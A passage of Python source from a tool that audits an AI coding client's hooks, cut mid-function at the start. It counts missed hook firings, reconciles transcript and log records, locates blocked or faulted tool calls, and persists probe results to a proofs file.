        return (note and zero_if_future(note.since)) or self.changed_at(hook.path)

    def missed(self, hook: Hook, last_fired: float) -> MissedCalls:
        """Count the occasions that have passed since a hook last fired.

        1. Counting starts when it surely was wrapped and registered as it is now. Before its file
           last changed, another branch or a setting may have had it off.
        2. The transcripts and the other hooks' firings each give a count, and the larger holds.
        3. For a hook that has fired before, a few misses in one session prove nothing.
        """
        wrapped_at = self.wrapped_at(hook)
        since = max(self.trusted_since, wrapped_at, self.changed_at(hook.path), last_fired)
        sessions = self.count_per_session(hook, max(since, last_fired + RELOAD_SECONDS))
        in_log = self.count_in_log(hook, since + RELOAD_SECONDS)
        missed = MissedCalls(max(in_log, sum(sessions.values())), since)
        if not last_fired:
            return max(missed, self.missed_beside_peers(hook, wrapped_at), key=attrgetter("calls"))
        if missed.calls < MISSES_TO_BE_SURE and len(sessions) < 2:
            return MissedCalls(0, since)
        return missed._replace(is_sure=in_log >= MISSES_TO_BE_SURE or len(sessions) > 1)

    def missed_beside_peers(self, hook: Hook, wrapped: float) -> MissedCalls:
        """Count the firings of hooks wrapped at the same time in the same file.

        They show that the client had loaded the file.
        """
        since = max(self.trusted_since, wrapped)
        peers = self.wrapped_together(hook.source)[hook.event, wrapped]
        return MissedCalls(self.count_in_log(hook, since, peers), since)

    @cache
    def wrapped_together(self, source: Source) -> dict[tuple[str, float], set[str]]:
        """Group the ids of a file's hooks by event and by when they were wrapped."""
        ids = defaultdict(set)
        for hook in source.hooks:
            ids[hook.event, self.wrapped_at(hook)].add(hook.id)
        return ids

    def count_in_log(self, hook: Hook, after: float, peers: set[str] | None = None) -> int:
        """Count the occasions that other hooks' firings show, or only those of the `peers`.

        Several hooks may fire on one occasion, so for each tool only the busiest series counts.
        """
        if hook.source.kind.is_frontmatter:  # no record says whether it had been loaded
            return 0
        if hook.project.is_worktree:  # its records and the main checkout's have one tag
            return 0
        busiest: dict[tuple[str | None, str | None], int] = defaultdict(int)
        for series in self.logged(hook.event, hook.project):
            if series.last > after and shows_occasions_for(series, hook, peers):
                kind = series.tag, series.subject
                busiest[kind] = max(busiest[kind], firings_after(series, after))
        return sum(busiest.values())

    def conversations(self, hook: Hook, after: float) -> Iterator[tuple[Project, Transcript]]:
        """Yield the conversations that had a hook and went on past a time, with their folders."""
        folders = [hook.project] if hook.project.root else list(self.transcripts)
        for folder in folders:
            transcripts = self.transcripts.get(folder)
            if not transcripts or why_not_loaded(self.inventory, hook, folder):
                continue
            for transcript in transcripts:
                if max(transcript.last, transcript.began) <= after:
                    break  # the rest are older still
                if hook.agent in (None, transcript.agent):
                    yield folder, transcript

    def count_per_session(self, hook: Hook, after: float) -> dict[str, int]:
        """Count a hook's occasions in each session that had any."""
        sessions: dict[str, int] = defaultdict(int)
        for folder, transcript in self.conversations(hook, after):
            begin, end = active_between(hook, transcript, max(after, switched_at(folder)))
            if times := occasions_between(hook, transcript, begin, end):
                sessions[transcript.session] += len(times)
        return sessions

    def times_since(self, hook: Hook, after: float) -> list[float] | None:
        """List when a hook had an occasion. None if transcripts do not show those of its kind."""
        if hook.event not in SEEN_EVENTS or any(map(hook.handler.get, UNSURE_FIELDS)):
            return None
        if hook.event == "SessionStart" and not hook.accepts("startup"):
            return None
        times = []
        for _, transcript in self.conversations(hook, after):
            times += occasions_after(hook, transcript, after)
        return times

    def tool_calls(self, transcripts: Iterable[Transcript]) -> Counter[tuple[str, str]]:
        """Count the tool calls in some conversations, per agent and tool."""
        found: dict[tuple[str, str], int] = defaultdict(int)
        for transcript in transcripts:
            if transcript.last < self.since:
                continue
            for (event, tool), times in transcript.occasions.items():
                if event == "PreToolUse" and tool:
                    if transcript.began < self.since:
                        times = [when for when in times if when >= self.since]
                    found[transcript.agent, tool] += len(times)
        return +Counter(found)  # the plus drops the counts of zero

    @cached_property
    def subdirectories(self) -> dict[str | None, list[Project]]:
        """For each root, the folders below it where a client was started without its settings."""
        below = defaultdict(list)
        for start in self.transcripts:
            root = nearest_with(str(start.root), (".claude/settings.json", ".git"))
            if root != str(start.root) and "/.claude/worktrees/" not in str(start.root):
                below[root].append(start)
        return below

    def subdirectory_calls(self, project: Project) -> int:
        """Count the tool calls in sessions that started below the root, and so lacked its hooks."""
        if not self.inventory.has_root_only_hooks(project):
            return 0
        below = self.subdirectories[str(project.root)]
        transcripts = chain.from_iterable(self.transcripts[folder] for folder in below)
        return sum(self.tool_calls(transcripts).values())

    def worktree_calls(self, project: Project) -> dict[str, int]:
        """Count the tool calls in each of a project's worktrees that has no settings.

        A session that entered one from the root has kept the root's hooks.
        """
        found: Counter[str] = Counter()
        if not self.inventory.has_root_only_hooks(project):
            return {}
        for tree in project.worktrees():
            if tree.settings_path.exists():
                continue
            for transcript in self.transcripts.get(tree, ()):
                if ("PreToolUse", "EnterWorktree") not in transcript.occasions:
                    found[str(tree)] += sum(self.tool_calls([transcript]).values())
        return {tree: calls for tree, calls in found.items() if calls}

    def had_no_hooks(self, hook: Hook, since: float) -> bool:
        """Whether no hook at all fired in the sessions that have run since then."""
        sessions = list(self.conversations(hook, since))
        for folder, transcript in sessions:
            began = max(since, transcript.began - RELOAD_SECONDS)
            if transcript.runs or self.has_firing_since(folder, began):
                return False
        return bool(sessions)

    def has_firing_since(self, start: Project, since: float) -> bool:
        return any(series.tag == start.tag and series.last > since for series in self.log.real)

    def all_calls(self, project: Project) -> Counter[tuple[str, str]]:
        """Count calls per agent and tool, by the transcripts or the log, whichever saw more."""
        called = self.tool_calls(self.transcripts.get(project, ()))
        for series in self.logged("PostToolUse", project) + self.logged("PreToolUse", project):
            if not series.tool:
                continue
            by_agent: dict[str, int] = defaultdict(int)
            for index, number in series.counts.items():
                by_agent[self.log.outcomes[index].agent] += number
            for agent, number in by_agent.items():
                called[agent, series.tool] = max(called[agent, series.tool], number)
        return called


def occasions_after(hook: Hook, transcript: Transcript, after: float) -> list[float]:
    if hook.event == "SessionStart":
        is_a_new_session = transcript.began > after and transcript.agent == "main"
        return [transcript.began] if is_a_new_session else []
    if transcript.last <= after or hook.source.kind.active == ONCE_INVOKED:
        return []
    return occasions_between(hook, transcript, after, FOREVER)


def occasions_between(hook: Hook, transcript: Transcript, begin: float, end: float) -> list[float]:
    """List the times of a hook's occasions in one conversation."""
    found = []
    for (event, subject), times in transcript.occasions.items():
        if event == hook.event and hook.accepts(subject):
            found += [when for when in times if begin < when < end]
    return found


def shows_occasions_for(series: Series, hook: Hook, peers: set[str] | None) -> bool:
    """Whether another hook's firings show occasions for this one."""
    if series.scope == MANUAL_SCOPE:
        return False
    if series.id == hook.id or (peers is not None and series.id not in peers):
        return False
    # A project's hook may have fired under another account, which lacks this user's hooks.
    needs_same_scope = peers is not None or not hook.project.root
    if needs_same_scope and series.scope != hook.scope:
        return False
    return hook.accepts(series.subject)


# --- Client's evidence ---

UNCREDITED = "(not credited)"
RECORD_SLACK = 1  # seconds by which the log's time and the transcript's may disagree


def is_notable(outcome: Outcome | RunSummary) -> bool:
    return outcome.effect != "pass" or bool(outcome.fault)


def has_time_between(times: Sequence[float], start: float, end: float) -> bool:
    """Whether a sorted list has a time in a span. There is slack, as two clocks are compared."""
    first_inside = bisect_left(times, start - RECORD_SLACK)
    first_beyond = bisect_right(times, end + RECORD_SLACK / 5)
    return first_inside < first_beyond


class ClientEvidence:
    """The runs that the transcripts hold and the log does not, as series of firings."""

    def __init__(self, workspace: Workspace) -> None:
        self.inventory = workspace.inventory
        self.log = workspace.log
        self.since = workspace.since
        self.all: list[Series] = []
        self.of_hook: dict[Entry, list[Series]] = defaultdict(list)
        self.outcome_at = Memo(self.log.new_outcome)
        self.unread = 0
        for start, transcripts in workspace.transcripts.items():
            runs: dict[tuple[Any, str], Counter[RunTimes]] = defaultdict(Counter)
            for transcript in transcripts:
                self.unread += transcript.unread
                for summary, found in transcript.runs.items():
                    # A forked session copies its past, so the numbers are not added up.
                    for run, number in Counter(found).items():
                        runs[summary, transcript.agent][run] = number
            for (summary, agent), counted in runs.items():
                self.add(start, agent, RunSummary(*summary), list(counted.elements()))

    def add(self, start: Project, agent: str, summary: RunSummary, runs: list[RunTimes]) -> None:
        """Add those of these runs that the log does not have too."""
        hooks = hooks_of_run(summary, start, agent, self.inventory)
        if not hooks and not is_notable(summary):
            return
        logged = self.logged_times(start, summary, hooks)
        facts = {
            "tag": start.tag,
            "event": summary.event,
            "tool": summary.subject,
            "hook": UNCREDITED,
        }
        if hooks:
            facts.update(hook=hooks[-1].name, id=hooks[-1].id)
        series = series_of(facts)
        series.from_transcript = True
        outcome = self.outcome_at[summary.outcome(agent)]
        for began, ended, ms in runs:
            if ended >= self.since and not has_time_between(logged, began, ended):
                series.add_seen(ended, outcome, ms)
        if series.times:
            series.sum_up()
            self.all.append(series)
            for each in hooks:
                self.of_hook[each].append(series)

    def logged_times(
        self, start: Project, summary: RunSummary, hooks: list[Hook]
    ) -> Sequence[float]:
        """Return the times of the logged firings that may be these same runs."""
        if not hooks:  # any logged fault, or any logged refusal, may be the same run
            return self.notable_times(start.tag, summary.event, is_fault=summary.effect == "pass")
        hook = hooks[-1]  # merged twins run, and are logged, as the last of them
        # The transcript shows a statusMessage in place of the command, and so hides any prefix.
        if summary.is_bare and "statusMessage" not in hook.handler:
            return ()
        return self.times_of(hook)

    @cache
    def times_of(self, hook: Hook) -> list[float]:
        times: list[float] = []
        for series in self.log.series_of_hook(hook, probes=False):
            times += series.times
        return sorted(times)

    @cache
    def notable_times(self, tag: str, event: str, is_fault: bool) -> list[float]:
        """List when any hook failed, or else refused, on an event in a project."""

        def is_alike(outcome: Outcome) -> bool:
            return bool(outcome.fault) if is_fault else outcome.effect != "pass"

        times: list[float] = []
        for series in self.log.by_event[event, tag]:
            if alike := {index for index in series.counts if is_alike(self.log.outcomes[index])}:
                times += series.only(alike).times
        return sorted(times)

    def uncredited(self) -> Activity:
        return Activity([series for series in self.all if not series.id], self.log.outcomes)


# --- Incidents ---
# Read straight from the newest files, without a cache: inputs and messages are never stored.

NOTABLE_RECORD = r'"effect": ?"(?:block|ask|pass", ?"fault": ?")'  # in the log: block, ask or fault
NOTABLE_SIGNS = (  # a line of a transcript without any of these holds no block, ask or fault
    b'"hook_non_blocking_error"',
    b'"hook_cancelled"',
    b'"hook_blocking_error"',
    b'"hook_stopped_continuation"',
    b'"async_hook_response"',
    b'"source":"hook"',
    b'"promptHookNotice"',
    b"Stop hook feedback",
    b'permissionDecision\\"',
    b"not found",
    b"parse error",
    b'"stdout":"{',
)
NO_TRANSCRIPT = "the session's transcript is gone, and with it the input and the hook's words"
NO_WORDS = "the client's transcript does not have this hook's words"
ANOTHERS_WORDS = "the client recorded only the words of another hook that blocked this call"


@dataclass
class Incident:
    """One block, ask or fault."""

    when: float
    event: str
    subject: str | None
    outcome: Outcome
    call: str | None
    name: str | None = None  # None if it cannot be credited to one hook
    hook: Runnable | None = None  # None too if it is no longer registered
    file: TranscriptFile | None = None
    message: str | None = None
    input: Json | None = None
    missing: str | None = None  # why the message is absent, or in doubt
    suspects: Sequence[Hook] = ()  # the hooks that it may be, if it has no name
    status: int | None = None  # the exit status, which only the log has
    # Only an incident from a transcript has these two.
    earliest: float = 0  # the earliest time at which the hook may have started
    label: str = ""  # what the client calls the hook, without our prefix

    @property
    def tool(self) -> str | None:
        if is_tool_event(self.event):
            return self.subject
        return None

    @property
    def key(self) -> tuple[float, str | None, str | None]:
        """Identifies the incident even in a forked session, which copies its past records."""
        return self.when, self.call, self.message

    def tool_call(self) -> ToolCall | None:
        if self.file and self.call:
            return tool_call_in(self.file, self.call)
        return None


class ToolCall(NamedTuple):
    """A real call, as its transcript has it."""

    file: TranscriptFile
    id: str
    when: float
    tool: str
    input: Json
    cwd: str
    response: Any = None
    error: str = ""


def records_with(path: str, text: str, signs: Sequence[bytes] = (b"",)) -> Iterator[Json]:
    """Yield a transcript's sound records that hold a text, and one of the signs."""
    needle = encode_path(text)
    with contextlib.suppress(OSError):
        for line in lines_with(path, lambda block, start: block.find(needle, start)):
            if any(sign in line for sign in signs):
                yield as_dict(json_or_none(line.decode(errors="replace")))


def calls_in_record(file: TranscriptFile, record: Json) -> Iterator[ToolCall]:
    with contextlib.suppress(*UNREADABLE_RECORD):
        for block in as_list(dig(record, "message", "content")):
            if block["type"] == "tool_use":
                yield ToolCall(
                    file=file,
                    id=str(block["id"]),
                    when=seconds_at(record["timestamp"]),
                    tool=str(block["name"]),
                    input=as_dict(block["input"]),
                    cwd=str(record.get("cwd")),
                )


def tool_call_in(file: TranscriptFile, call_id: str) -> ToolCall | None:
    """Find a tool call in a transcript, with its result."""
    found = None
    for record in records_with(file.path, to_json(call_id)):
        for call in calls_in_record(file, record):
            if call.id == call_id and not found:
                found = call
        for block in as_list(dig(record, "message", "content")):
            if found and dig(block, "tool_use_id") == call_id:
                return with_result(found, block, record)
    return found


def with_result(call: ToolCall, result: Json, record: Json) -> ToolCall:
    if result.get("is_error"):
        call = call._replace(error=first_text(result.get("content")))
    return call._replace(response=record.get("toolUseResult"))


def transcript_name(record: Json) -> str:
    """Return the name of the transcript that has a firing's call."""
    name = f"agent-{record['agent_id']}" if record.get("agent_id") else record.get("session")
    return f"{name}.jsonl"


@cache
def agent_of(file: TranscriptFile) -> str:
    if file.path == file.session:
        return "main"
    return str(read_json(file.path.removesuffix(".jsonl") + ".meta.json").get("agentType") or "?")


@cache
def start_of(slug: str) -> Project | None:
    """Return the folder that a slug stands for, from the first record that names it."""
    for file in transcript_files(slug):
        for record in islice(records_with(file.path, '"cwd"'), 20):
            if slug_of(cwd := str(record.get("cwd"))) == slug[:200]:
                return Project(Path(cwd))
    return None


def slugs_of(projects: Sequence[Project]) -> Iterator[str]:
    """Yield the slugs of the folders that lie in these projects. Two folders may share one."""
    tags = {project.tag for project in projects}
    roots = {slug_of(str(project.root)) for project in projects}
    for slug in slugs():
        if slug in roots or ((start := start_of(slug)) and start.tag in tags):
            yield slug


def transcripts_of(project: Project) -> list[tuple[float, TranscriptFile]]:
    """List the transcripts of a project's sessions, each with its mtime, newest first."""
    found = []
    for slug in slugs_of([project]):
        for file in transcript_files(slug):
            if status := status_of(file.path):
                found.append((status.st_mtime, file))
    return sorted(found, reverse=True)


def find_call(call: str, project: Project) -> ToolCall | None:
    near = [file for _, file in transcripts_of(project)]
    for file in unique(chain(near, all_transcript_files())):
        if found := tool_call_in(file, call):
            return found
    return None


def own_message(run: TranscriptRun, hook: Hook | None) -> str:
    """Return a hook's words without the `[COMMAND]: ` that the client puts in front."""
    known = set(map(label_digest, labels_of(hook) if hook else ()))
    for label in run.labels:
        if label_digest(label) in known or label_form(label).is_wrapped:
            return run.message.removeprefix(f"[{label}]: ").strip()
    return run.message.strip()


def may_deny(hook: Hook) -> bool:
    """Whether a hook could be behind a refusal that names no hook."""
    return hook.type != "command" or bool(command_line(hook).mentions("(?i)decision"))


def newest(incidents: list[Incident], number: int) -> list[Incident]:
    return sorted(incidents, key=attrgetter("when"), reverse=True)[:number]


class IncidentFinder:
    """Finds a project's latest incidents, in the log and in the transcripts."""

    def __init__(
        self, project: Project, since: float, is_wanted: Callable[[str | None, str | None], bool]
    ) -> None:
        self.project = project
        self.since = since
        self.is_wanted = is_wanted  # given a hook's name and id
        self.inventory = Inventory([project])
        self.files = transcripts_of(project)
        self.by_name = {basename(file.path): file for _, file in self.files}

    def latest(self, number: int) -> list[Incident]:
        """Return the latest incidents: those of the log, and those that only transcripts have."""
        records = latest_records(self.is_wanted_record, number, self.since, NOTABLE_RECORD)
        incidents = newest(list(map(self.from_record, records)), number)
        for incident in incidents:
            self.add_message(incident)
        for changed, file in self.files:
            oldest = incidents[-1].when if len(incidents) == number else self.since
            if changed < oldest:
                break
            known = {incident.key for incident in incidents}
            for transcribed in self.incidents_in(file):
                if transcribed.key not in known and self.is_new_incident(transcribed, oldest):
                    incidents.append(transcribed)
            incidents = newest(incidents, number)
        return list(map(self.completed, incidents))

    def is_in_project(self, record: Json) -> bool:
        return record.get("tag") == self.project.tag

    def is_wanted_record(self, record: Json) -> bool:
        is_real = self.is_in_project(record) and not record.get("probe")
        return is_real and self.is_wanted(record.get("hook"), record.get("id"))

    def from_record(self, record: Json) -> Incident:
        outcome = outcome_of(record)
        series = series_of(record)
        hook = self.registered_as(series, outcome.agent)
        return Incident(
            when=seconds_at(record["ts"]),
            event=str(series.event),
            subject=series.subject,
            outcome=outcome,
            call=record.get("call"),
            name=hook.name if hook else series.hook,
            hook=hook,
            file=self.by_name.get(transcript_name(record)),
            status=record.get("exit"),
        )

    def registered_as(self, series: Series, agent: str) -> Runnable | None:
        """Find the hook or rule that a logged firing was of, if it is still there."""
        rules = [*self.inventory.rules(USER_SCOPE), *self.inventory.rules(self.project)]
        for hook in reversed([*candidate_hooks(self.inventory, self.project), *rules]):
            if hook.id != series.id or series.event not in events_of(hook):
                continue
            if hook.agent in (None, agent) and is_firing_of(hook, series, self.inventory):
                return hook
        return None

    @cache
    def incidents_in(self, file: TranscriptFile) -> list[Incident]:
        incidents = []
        for record in records_with(file.path, "hook", NOTABLE_SIGNS):
            with contextlib.suppress(*UNREADABLE_RECORD):
                when = seconds_at(record["timestamp"])
                incidents += [self.from_run(each, when, file) for each in runs_in(record)]
        return [incident for incident in incidents if is_notable(incident.outcome)]

    def from_run(self, run: TranscriptRun, when: float, file: TranscriptFile) -> Incident:
        summary = summary_of(run)
        agent = agent_of(file)
        incident = Incident(
            when=when,
            event=run.event,
            subject=run.subject,
            outcome=summary.outcome(agent),
            call=None,
            file=file,
            message=own_message(run, None),
            earliest=earliest_start(run, when),
            label=label_form("".join(run.labels[:1])).command,
        )
        start = start_of(file.slug) or self.project
        if hooks := hooks_of_run(summary, start, agent, self.inventory):
            incident.hook = hooks[-1]
            incident.name = hooks[-1].name
            incident.message = own_message(run, hooks[-1])
        if is_tool_event(run.event):
            incident.call = run.call
        if run.prompt is not None:
            incident.input = {"prompt": run.prompt}
        return incident

    def add_message(self, logged: Incident) -> None:
        """Copy the hook's message and input from the transcript to an incident of the log."""
        if not logged.file:
            logged.missing = NO_TRANSCRIPT
            return
        near = [each for each in self.incidents_in(logged.file) if is_same_occasion(logged, each)]
        if own := [each for each in near if self.is_same_incident(each, logged)]:
            self.copy_message(min(own, key=lambda each: abs(each.when - logged.when)), logged)
            return
        has_another_block = any(each.outcome.effect == "block" for each in near)
        if logged.outcome.effect == "block" and has_another_block:
            logged.missing = ANOTHERS_WORDS
        else:
            logged.missing = NO_WORDS

    def copy_message(self, transcribed: Incident, logged: Incident) -> None:
        logged.message = transcribed.message
        logged.input = transcribed.input
        logged.call = logged.call or transcribed.call
        if transcribed.hook:
            return
        suspects = [hook.name for hook in self.unrecorded(transcribed) if may_deny(hook)]
        if names := first_few(suspects):
            logged.missing = f"the words may be those of {names}, whose answers are unrecorded"

    def is_same_incident(self, transcribed: Incident, logged: Incident) -> bool:
        """Whether a transcript's incident holds the message of the logged hook."""
        if transcribed.hook:
            return logged.hook is not None and transcribed.hook.id == logged.hook.id
        if transcribed.outcome.effect != logged.outcome.effect:
            return False
        is_a_json_deny = transcribed.outcome.effect == "block" and logged.status != 2
        if is_a_json_deny:  # the transcript names no hook for that, so there must be only one
            return len(self.json_deniers(logged)) <= 1
        # The client would have named a hook that is registered and runs in the foreground.
        return not logged.hook or bool(logged.hook.handler.get("async"))

    def json_deniers(self, incident: Incident) -> set[str | None]:
        """Return the ids of the recorded hooks that blocked the same occasion without exit 2."""
        blocks = [each for each in self.logged_beside(incident) if each["effect"] == "block"]
        return {record.get("id") for record in blocks if record.get("exit") != 2}

    def logged_beside(self, incident: Incident) -> list[Json]:
        """List the log's blocks, asks and faults on the same occasion."""
        first_day = timestamp(incident.when - DEFAULT_TIMEOUT).partition("T")[0]
        by_call = self.notable_since(first_day)
        return [
            record
            for record in by_call.get(incident.call, ())
            if is_record_of_occasion(record, incident)
        ]

    @cache
    def notable_since(self, day: str) -> dict[str | None, list[Json]]:
        """Index the log's blocks, asks and faults by call id. The id None gives them all."""
        found = defaultdict(list)
        since = seconds_at(f"{day}T00:00:00Z")
        for record in latest_records(self.is_in_project, sys.maxsize, since, NOTABLE_RECORD):
            for call in {record.get("call"), None}:
                found[call].append(record)
        return found

    def is_new_incident(self, transcribed: Incident, oldest: float) -> bool:
        """Whether an incident of a transcript is wanted, and is not in the log too."""
        hook_id = transcribed.hook.id if transcribed.hook else None
        if transcribed.when < oldest or not self.is_wanted(transcribed.name, hook_id):
            return False
        records = self.logged_beside(transcribed) or self.logged_without_call(transcribed)
        if hook_id:
            return all(record.get("id") != hook_id for record in records)
        return all(record["effect"] != transcribed.outcome.effect for record in records)

    def logged_without_call(self, transcribed: Incident) -> list[Json]:
        """Like `logged_beside`, by time alone: some payloads, and all of 0.1.0's, have no id."""
        beside = self.logged_beside(copy_with(transcribed, call=None))
        return [record for record in beside if not record.get("call")]

    def unrecorded(self, incident: Incident) -> list[Hook]:
        """List the unwrapped hooks that ran on an incident's occasion."""
        call = incident.tool_call()
        subject = call.tool if call else incident.subject
        occasion = Occasion(self.project, incident.event, subject, incident.outcome.agent)
        running = dispatch(self.inventory, occasion)
        return [hook for hook in running.hooks if not hook.form.is_wrapped]

    def completed(self, incident: Incident) -> Incident:
        """Add the tool call's input and, if the hook is unknown, the hooks that it may be."""
        if call := incident.tool_call():
            incident.subject, incident.input = call.tool, call.input
        if not incident.name:
            incident.suspects = self.unrecorded(incident)
        return incident


def is_record_of_occasion(record: Json, incident: Incident) -> bool:
    """Whether a log record is of an incident's occasion. The caller has compared the call ids."""
    if record.get("event") != incident.event or record.get("probe"):
        return False
    if incident.call:
        return True
    start = incident.earliest or incident.when
    return has_time_between([seconds_at(record["ts"])], start, incident.when)


def is_same_occasion(logged: Incident, transcribed: Incident) -> bool:
    if logged.event != transcribed.event:
        return False
    if logged.call and transcribed.call:
        return logged.call == transcribed.call
    return has_time_between([logged.when], transcribed.earliest, transcribed.when)


# --- Real calls ---

REFUSING_RECORD = r'"effect": ?"(?:block|ask)"'


class Refusal(NamedTuple):
    """A real tool call that a hook blocked or asked about, without a fault."""

    when: float
    event: str
    outcome: Outcome
    file: TranscriptFile
    call: str
    tag: str | None
    id: str | None = None  # the hook's id, if the record names a hook
    name: str | None = None
    scope: str | None = None
    rule: bool = False
    away: bool = False  # in a worktree, or in a session that started below the root


@cache
def transcripts_by_name() -> dict[str, TranscriptFile]:
    return {basename(file.path): file for file in all_transcript_files()}


@cache
def refusing_records() -> list[Json]:
    """List the log's real blocks and asks whose transcript is still there."""

    def is_wanted(record: Json) -> bool:
        is_real = record.get("event") in GUARD_EVENTS and not record.get("probe")
        return is_real and transcript_name(record) in transcripts_by_name()

    return latest_records(is_wanted, sys.maxsize, 0, REFUSING_RECORD)


def logged_refusals(finder: IncidentFinder) -> Iterator[Refusal]:
    """Yield the log's refusals from every project, since the user's guards run in all."""
    for record in refusing_records():
        call = record.get("call")
        if not call and finder.is_in_project(record):
            incident = finder.from_record(record)
            finder.add_message(incident)
            call = incident.call
        if not call:
            continue
        yield Refusal(
            when=seconds_at(record["ts"]),
            event=record["event"],
            outcome=outcome_of(record),
            file=transcripts_by_name()[transcript_name(record)],
            call=call,
            tag=record.get("tag"),
            id=record.get("id"),
            name=record.get("hook"),
            scope=record.get("scope"),
            rule=bool(record.get("rule")),
            away=bool(record.get("away")),
        )


def transcript_refusals(finder: IncidentFinder) -> Iterator[Refusal]:
    """Yield the blocks and asks that the project's transcripts hold."""
    tag = finder.project.tag
    for _, file in finder.files:
        for each in finder.incidents_in(file):
            if not each.call or each.event not in GUARD_EVENTS:
                continue
            refusal = Refusal(each.when, each.event, each.outcome, file, each.call, tag)
            if hook := each.hook:
                refusal = refusal._replace(id=hook.id, name=hook.plain_name, scope=hook.scope)
            elif each.label:  # a command that is no longer registered
                refusal = refusal._replace(id=digest(each.label), name=hook_name(each.label))
            yield refusal


def refusals_near(project: Project) -> list[Refusal]:
    """List refusals, newest first. Where the log and a transcript both have one, use the log's."""
    finder = IncidentFinder(project, 0, lambda name, hook_id: True)
    found = {}
    for refusal in chain(transcript_refusals(finder), logged_refusals(finder)):
        if refusal.outcome.is_refusal:
            found[refusal.file.path, refusal.call, refusal.id] = refusal
    return sorted(found.values(), key=attrgetter("when"), reverse=True)


@cache
def calls_of(file: TranscriptFile) -> dict[str, ToolCall]:
    """Index a transcript's calls by id, without those that failed validation and met no hook."""
    calls = {}
    for record in records_with(file.path, '"tool_use"'):
        calls.update({call.id: call for call in calls_in_record(file, record)})
    for record in records_with(file.path, '"<tool_use_error>'):
        for block in as_list(dig(record, "message", "content")):
            calls.pop(str(dig(block, "tool_use_id")), None)
    return calls


def call_digest(call: ToolCall) -> str:
    """Return a key that two calls share if no guard should tell them apart."""
    given = {key: value for key, value in call.input.items() if key != "description"}
    return digest(json.dumps([call.tool, given, agent_of(call.file)], sort_keys=True))


# --- Proofs ---
# proofs.json remembers the results of probes from one command to the next.

MOST_NOTES = 20_000


class Proofs:
    """What trials have shown of each hook: versions, digests and ids, but never an input.

    The topics of a hook's notes:
      guard                some version has refused a call
      proved VERSION       when that version refused a call, and when it was last in doubt
      seen PLACE           what was last checked there, and since when it has been so
      failed FINGERPRINT   for each case that the hook fails as it is, the cause
      case DIGEST          when the case was accepted, or that it was once refused
    """

    def __init__(self, inventory: Inventory) -> None:
        self.inventory = inventory
        stored = read_json(self.path())
        if not stored and self.path().exists():
            warn(f"{tilde_path(self.path())} is damaged, so earlier results are lost; run `probe`")
        self.notes = as_dict(stored.get("notes"))
        self.changes: Json = {}
        self.began = time.time()
        # The keys of the hooks that have failed in any version. For all other hooks, `failures`
        # can answer without reading their files.
        self.ever_failed = {key.rpartition(" failed ")[0] for key in self.notes} - {""}

    @staticmethod
    def path() -> Path:
        return Path(our_path("proofs.json"))

    @staticmethod
    def hook_key(hook: Hook) -> str:
        owner = hook.project.tag if hook.project.root else "user"
        return f"{owner} {hook.scope} {hook.event} {hook.plain_name}"

    def key(self, hook: Hook, topic: str) -> str:
        return f"{self.hook_key(hook)} {topic}"

    def get(self, hook: Hook, topic: str) -> Json:
        return as_dict(self.notes.get(self.key(hook, topic)))

    def put(self, hook: Hook, topic: str, note: Json) -> None:
        if note != self.get(hook, topic):
            self.notes[self.key(hook, topic)] = self.changes[self.key(hook, topic)] = note

    def add(self, hook: Hook, topic: str, **facts: Any) -> None:
        self.put(hook, topic, {**self.get(hook, topic), **facts})

    def timestamp_in(self, hook: Hook, topic: str, name: str) -> float:
        value = self.get(hook, topic).get(name)
        return value if isinstance(value, (int, float)) else 0

    def save(self) -> None:
        """Merge our changes with any other process's, if hooktool is installed."""
        if not self.changes or not exists(our_path()):
            return
        with locked("proofs.lock"):  # not install's, which a session's start must not wait for
            notes = as_dict(read_json(self.path()).get("notes"))
            for key, note in self.changes.items():
                notes.pop(key, None)  # so that the oldest come first
                if note:
                    notes[key] = note
            latest = dict(list(notes.items())[-MOST_NOTES:])
            write_atomically(self.path(), json.dumps({"v": 1, "notes": latest}).encode())
        self.changes = {}

    def note_guard(self, hook: Hook) -> None:
        self.add(hook, "guard", refused=True)

    def has_ever_refused(self, hook: Hook) -> bool:
        return bool(self.get(hook, "guard"))

    def note_refusal(self, hook: Hook, case: str) -> None:
        self.add(hook, case, refused=True)

    def knows_case(self, hook: Hook, case: str) -> bool:
        return bool(self.get(hook, case))

    def accept(self, hook: Hook, case: str, refused_at: float) -> None:
        """Note that a guard need not repeat a refusal. Its earlier ones then prove nothing."""
        self.add(hook, case, accepted=max(time.time(), refused_at))
        self.doubt(hook, self.began)

    def doubt(self, hook: Hook, until: float) -> None:
        """Note that a guard's refusals until then no longer prove it."""
        until = max(until, self.doubted_at(hook))
        self.add(hook, f"proved {code_of(hook).version}", doubted=until)

    def accepted_at(self, hook: Hook, case: str) -> float:
        return self.timestamp_in(hook, case, "accepted")

    def prove(self, hook: Hook) -> None:
        self.note_guard(hook)
        self.add(hook, f"proved {code_of(hook).version}", refused=time.time())

    def doubted_at(self, hook: Hook) -> float:
        return self.timestamp_in(hook, f"proved {code_of(hook).version}", "doubted")

    def proved_at(self, hook: Hook) -> float:
        return self.timestamp_in(hook, f"proved {code_of(hook).version}", "refused")

    def failures(self, hook: Hook) -> dict[str, Json]:
        """Map each case that a hook fails, as it is now, to the note of that failure."""
        if not self.ever_failed or self.hook_key(hook) not in self.ever_failed:
            return {}
        found = self.get(hook, f"failed {code_of(hook).fingerprint}")
        return {case: as_dict(failure) for case, failure in found.items()}

    def set_failure(self, hook: Hook, case: str, failure: Json | None) -> None:
        """Note that a hook fails a case or, given None, that it no longer does."""
        failures = {**self.failures(hook), case: failure}
        standing = {case: each for case, each in failures.items() if each}
        self.put(hook, f"failed {code_of(hook).fingerprint}", standing)
        self.ever_failed.add(self.hook_key(hook))

    def clear_learned_failures(self, hook: Hook, excluding: set[str]) -> None:
        for case in self.failures(hook).keys() - excluding:
            if case.startswith("case "):
                self.set_failure(hook, case, None)

    @staticmethod
    def seen_topic(hook: Hook) -> str:
        return f"seen {digest(f'{hook.path} {hook.stored_key}')}"

    def last_replay(self, hook: Hook) -> Json:
        """Return what a hook was like when its refusals were last replayed."""
        return self.get(hook, self.seen_topic(hook))

    def unchanged_since(self, hook: Hook) -> float:
        """Return since when a hook has had its present version."""
        if self.last_replay(hook).get("version") == code_of(hook).version:
            return self.timestamp_in(hook, self.seen_topic(hook), "since")
        return code_of(hook).touched_at

    def data_unchanged_since(self, hook: Hook) -> float:
        """Like `unchanged_since`, for a hook's data files."""
        code = code_of(hook)
        seen = self.last_replay(hook).get("data")
        if seen == code.data_version:
            return self.timestamp_in(hook, self.seen_topic(hook), "data_since")
        if seen and len(seen) > len(code.data_version):  # a file has left git, we cannot tell when
            return self.began
